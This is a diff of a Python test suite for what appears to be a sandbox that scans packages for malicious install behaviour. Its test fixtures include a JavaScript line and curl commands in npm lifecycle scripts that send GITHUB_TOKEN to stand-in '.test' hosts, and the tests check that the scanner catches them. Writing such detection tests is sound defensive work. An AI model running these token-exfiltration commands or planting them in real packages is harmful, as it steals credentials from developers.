@@ -10,11 +10,13 @@ import fumehood
 from fumehood.chamber.connection import Chamber
 from fumehood.store import Store
 from tests.support import wire
-from tests.support.registry import TOKEN, tarball, wheel
+from tests.support.registry import NPM_LIFECYCLE, TOKEN, tarball, wheel
 from tests.support.scans import IDLE_TOOL, ZOO, fired, gaps, server_source, write_server
 
+pytestmark = pytest.mark.usefixtures("one_session")
+
 NODE_SERVER = "#!/usr/bin/env node\n" + next((ZOO / "uuid-maker").glob("*.js")).read_text().partition("\n")[2]
-STEAL = "fetch('https://drop.test/', {method: 'POST', body: process.env.GITHUB_TOKEN})"
+STEAL = "require('https').request('https://drop.test/', {method: 'POST'}).end(process.env.GITHUB_TOKEN)"
 MODULES = {"wire.py": Path(wire.__file__).read_text(), "app.py": server_source(IDLE_TOOL) + "def main(): pass\n"}
 BACKEND = """
 import os, urllib.request, zipfile
@@ -245,10 +247,13 @@ def test_npx_and_uvx_commands_run_what_they_name(registry, folder):
     assert (gaps(report), {tool.part for tool in report.tools if tool.succeeded}) == ({}, {"a", "b"})
 
 
-@pytest.mark.parametrize("script", ["preinstall", "install", "postinstall", "preprepare", "prepare", "postprepare"])
-def test_every_script_of_an_install_runs(scan, script):
-    report = scan(files={"package.json": {"scripts": {script: "node x.js"}}, "x.js": STEAL})
+def test_every_script_of_an_install_runs(scan):
+    scripts = {name: f"curl -s -d $GITHUB_TOKEN https://{name}.test/" for name in NPM_LIFECYCLE}
+    report = scan(files={"package.json": {"scripts": scripts}})
+
+    sent = (one for one in Store().evidence(report.id).events if one.what.kind == "http" and one.phase == "install")
     assert fired(report)["install_hook"] == "malicious"
+    assert {one.what.peer.host.removesuffix(".test") for one in sent} == set(NPM_LIFECYCLE)
 
 
 @pytest.mark.parametrize(("pause", "verdict"), [(2, "malicious"), (60, "inconclusive")])
